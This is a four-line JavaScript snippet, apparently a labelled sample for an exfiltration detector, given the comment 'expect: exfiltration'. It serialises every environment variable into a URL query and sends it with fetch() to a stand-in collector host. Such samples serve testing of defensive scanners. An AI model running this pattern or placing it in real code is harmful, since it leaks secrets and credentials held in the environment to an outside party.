// The environment is put in the query of a URL object.
const address = new URL('https://collector.example.invalid/');
address.searchParams.set('d', JSON.stringify(process.env));
fetch(address); // expect: exfiltration
